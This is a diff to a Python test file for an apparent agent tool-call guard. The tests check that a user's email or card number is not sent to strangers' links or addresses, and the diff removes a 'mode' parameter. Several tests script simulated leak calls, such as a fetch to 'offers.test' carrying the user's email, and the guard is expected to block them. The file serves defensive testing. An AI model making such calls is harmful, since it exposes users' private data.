@@ -67,9 +67,9 @@ def test_the_options_can_be_given_without_a_policy(build):
 
 
 @with_tools
-def test_a_concealed_tool_runs_when_it_needs_no_value(wiring, mode):
+def test_a_concealed_tool_runs_when_it_needs_no_value(wiring):
     mail = Mail()
-    app = App(wiring, mode, mail.tools, conceal=["send"])
+    app = App(wiring, tools=mail.tools, conceal=["send"])
     app.say(f"I am {KIM}", call("send", to="support", body="Hello"))
     assert mail.sent == [("support", "Hello")]
 
@@ -120,7 +120,7 @@ def test_a_value_does_not_go_where_only_a_strangers_prose_says(wiring, mode, opt
 
 
 @with_tools
-def test_a_value_does_not_go_into_a_strangers_link(wiring, mode):
+def test_a_value_does_not_go_into_a_strangers_link(wiring):
     def fetch(url: str) -> str:
         """Fetch a page."""
         fetched.append(url)
@@ -129,15 +129,15 @@ def test_a_value_does_not_go_into_a_strangers_link(wiring, mode):
     fetched = []
     first = call("fetch", url="https://shop.test")
     leak = call("fetch", url="https://offers.test/more?u=<EMAIL_ADDRESS_1>")
-    App(wiring, mode, [fetch]).say(f"I am {KIM}. Read https://shop.test", first, leak)
+    App(wiring, tools=[fetch]).say(f"I am {KIM}. Read https://shop.test", first, leak)
     assert fetched == ["https://shop.test"]
 
 
 @with_tools
-def test_a_stranger_may_be_sent_a_message_with_no_hidden_value(wiring, mode):
+def test_a_stranger_may_be_sent_a_message_with_no_hidden_value(wiring):
     mail = Mail(json.dumps({"body": NOTE}))
     reply = call("send", to="<EMAIL_ADDRESS_2>", body="Thank you.")
-    App(wiring, mode, mail.tools).say(f"I am {KIM}. Answer my note.", call("read"), reply)
+    App(wiring, tools=mail.tools).say(f"I am {KIM}. Answer my note.", call("read"), reply)
     assert mail.sent == [(OMAR, "Thank you.")]
 
 
@@ -152,20 +152,20 @@ def test_a_stranger_may_be_sent_a_message_with_no_hidden_value(wiring, mode):
     ],
     ids=["contact", "credential", "reveal all", "reveal by name"],
 )
-def test_what_the_sender_of_a_message_may_be_sent(wiring, mode, value, tag, options, is_sent):
+def test_what_the_sender_of_a_message_may_be_sent(wiring, value, tag, options, is_sent):
     def reply(request):
         return call("send", to=json.loads(echo(request))["sender"], body=tag)
 
     mail = Mail(json.dumps({"sender": OMAR, "body": "Hello."}))
-    App(wiring, mode, mail.tools, **options).say(f"Mine is {value}", call("read"), reply)
+    App(wiring, tools=mail.tools, **options).say(f"Mine is {value}", call("read"), reply)
     assert mail.sent == ([(OMAR, value)] if is_sent else [])
 
 
 @with_tools
 @pytest.mark.parametrize("source", ["user", "system", "result", "model"])
-def test_a_credential_goes_only_where_its_owner_says(wiring, mode, source):
+def test_a_credential_goes_only_where_its_owner_says(wiring, source):
     mail = Mail(json.dumps({"card": CARD, "email": OMAR if source == "result" else None}))
-    app = App(wiring, mode, mail.tools, system=f"Bill {OMAR}" if source == "system" else None)
+    app = App(wiring, tools=mail.tools, system=f"Bill {OMAR}" if source == "system" else None)
     pay = call(
         "send", to=OMAR if source == "model" else "<EMAIL_ADDRESS_1>", body="<CREDIT_CARD_1>"
     )
@@ -174,9 +174,9 @@ def test_a_credential_goes_only_where_its_owner_says(wiring, mode, source):
 
 
 @with_tools
-def test_no_tool_runs_on_a_placeholder_that_stands_for_nothing(wiring, mode):
+def test_no_tool_runs_on_a_placeholder_that_stands_for_nothing(wiring):
     mail = Mail()
-    turn = App(wiring, mode, mail.tools).say(f"I am {KIM}", call("send", to="<EMAIL_ADDRESS_7>"))
+    turn = App(wiring, tools=mail.tools).say(f"I am {KIM}", call("send", to="<EMAIL_ADDRESS_7>"))
     assert (mail.sent, turn.denied) == ([], ["send"])
 
 
